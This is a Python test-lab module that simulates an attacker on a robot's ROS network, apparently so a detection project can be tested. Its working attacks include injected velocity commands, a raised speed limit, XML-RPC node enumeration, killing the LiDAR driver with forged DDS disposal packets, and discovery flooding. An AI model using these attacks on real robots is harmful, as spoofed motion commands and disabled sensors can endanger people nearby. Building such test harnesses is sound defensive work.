"""The lab's attacker as one more host on the lab's network. Each attack runs until it is cancelled."""

import asyncio
import socket
import struct
import xmlrpc.client
from contextlib import suppress
from itertools import count
from random import Random

from corrobot.collectors.records import Command
from tests.lab import wire
from tests.lab.network import Network
from tests.lab.processes import Launcher, Node
from tests.lab.robot import injected_command, raised_speed
from tests.lab.scenarios import Run

_NAME = "diagnostics"
_NODES = ("lidar_driver", "base_driver", "navigator", "recorder")
_DISCOVERY = ("239.255.0.1", 7400)  # SPDP in domain 0
_SPDP_WRITER = bytes.fromhex("000100c2")
_PARTICIPANT = bytes.fromhex("000001c1")


class Intruder:
    """A method for each attack, named after its scenario."""

    def __init__(self, run: Run, network: Network, launcher: Launcher, lidar_topic: str):
        self._run, self._host, self._master, self._lidar_topic = (
            run,
            network.attacker,
            launcher.master,
            lidar_topic,
        )
        self._ros1 = run.stack == "ros1"
        self.node = Node(launcher, self._host, _NAME)
        self.victim = b""  # the GUID prefix of the LiDAR's driver, which it announces to all

    async def attack(self):
        try:
            await getattr(self, self._run.scenario)()
            await asyncio.Future()
        finally:
            await self.node.stop(politely=True)

    async def injected_command(self):
        self.node.publishes = ["/cmd_vel"]
        await self.node.join()
        data = wire.encode(Command(0, "/cmd_vel", *injected_command(self._run)), self._run.ros)
        async for _ in _times_a_second(30):
            self.node.publish("/cmd_vel", data)

    async def eavesdropper(self):
        self.node.subscribes = [self._lidar_topic, *(["/odom"] if self._run.strength >= 1 else [])]
        await self.node.join()

    async def enumeration(self):
        if not self._ros1:
            await self.node.join()
        async for turn in _times_a_second(4 * self._run.strength):
            node = _NODES[turn % len(_NODES)]
            await (self._call(self._question, node) if self._ros1 else self.node.ask("question", node))

    def _question(self, master, node):
        master.getSystemState(f"/{_NAME}")
        master.getTopicTypes(f"/{_NAME}")
        master.getParamNames(f"/{_NAME}")
        with xmlrpc.client.ServerProxy(master.lookupNode(f"/{_NAME}", f"/{node}")[2]) as peer:
            for method in ("getPid", "getPublications", "getSubscriptions", "getBusInfo"):
                getattr(peer, method)(f"/{_NAME}")

    async def parameter_changed(self):
        if not self._ros1:
            await self.node.join()
        await self._set_max_speed(raised_speed(self._run))
        try:
            await asyncio.Future()
        finally:
            await self._set_max_speed(1.0)

    async def _set_max_speed(self, limit):
        if self._ros1:
            await self._call(lambda master: master.setParam(f"/{_NAME}", "/navigator/max_speed", limit))
        else:
            await self.node.ask("set_max_speed", limit)

    async def node_killed(self):
        if self._ros1:
            await self._call(self._shut_down)
            return
        # The driver lives on and announces itself again, so the lie has to be repeated.
        with self._host.socket(socket.AF_INET, socket.SOCK_DGRAM) as sender:
            async for turn in _times_a_second(4):
                sender.sendto(_disposal(self.victim, 1000 + turn), _DISCOVERY)

    def _shut_down(self, master):
        uri = master.lookupNode(f"/{_NAME}", "/lidar_driver")[2]
        # It may be gone before it has answered.
        with xmlrpc.client.ServerProxy(uri) as driver, suppress(ConnectionError):
            driver.shutdown(f"/{_NAME}", "")

    async def discovery_flood(self):
        random = Random(self._run.seed)
        with self._host.socket(socket.AF_INET, socket.SOCK_DGRAM) as sender:
            sender.bind((self._host.address, 7410))
            async for _ in _times_a_second(40 * self._run.strength):
                if self._ros1:
                    name, uri = f"/node_{random.getrandbits(32):08x}", f"http://{self._host.address}:7410/"
                    await self._call(
                        lambda master, *offer: master.registerPublisher(*offer),
                        name,
                        f"{name}/status",
                        "std_msgs/String",
                        uri,
                    )
                else:
                    sender.sendto(_announcement(random.randbytes(12), self._host.address), _DISCOVERY)

    async def _call(self, function, *arguments):
        """XML-RPC blocks, so it gets a thread."""

        def call():
            with self._host.entered(), xmlrpc.client.ServerProxy(self._master) as master:
                function(master, *arguments)

        await asyncio.to_thread(call)


async def _times_a_second(rate):
    loop = asyncio.get_running_loop()
    start = loop.time()
    for turn in count():
        await asyncio.sleep(start + turn / rate - loop.time())
        yield turn


def _parameters(*pairs):
    return b"".join(struct.pack("<HH", key, len(value)) + value for key, value in (*pairs, (1, b"")))


def _spdp(prefix, number, flags, body):
    data = struct.pack("<HH4x4siI", 0, 16, _SPDP_WRITER, 0, number) + body
    return b"RTPS\2\3\1\x0f" + prefix + struct.pack("<BBH", 0x15, flags, len(data)) + data


def _disposal(prefix, number):
    """With the key both as a hash, which Fast DDS reads, and serialised, which Cyclone does."""
    status = _parameters((0x70, prefix + _PARTICIPANT), (0x71, b"\0\0\0\3"))
    return _spdp(prefix, number, 0x0B, status + b"\0\3\0\0" + _parameters((0x50, prefix + _PARTICIPANT)))


def _announcement(prefix, address):
    locator = struct.pack("<iI12x4s", 1, 7410, socket.inet_aton(address))
    body = _parameters(
        (0x15, b"\2\3\0\0"),  # protocol version
        (0x16, b"\1\x0f\0\0"),  # vendor
        (0x50, prefix + _PARTICIPANT),
        (0x32, locator),  # for discovery
        (0x31, locator),  # for data
        (0x02, struct.pack("<iI", 1, 0)),  # a lease of one second
        (0x58, struct.pack("<I", 3)),  # it has only the endpoints of participant discovery
    )
    return _spdp(prefix, 1, 0x05, b"\0\3\0\0" + body)
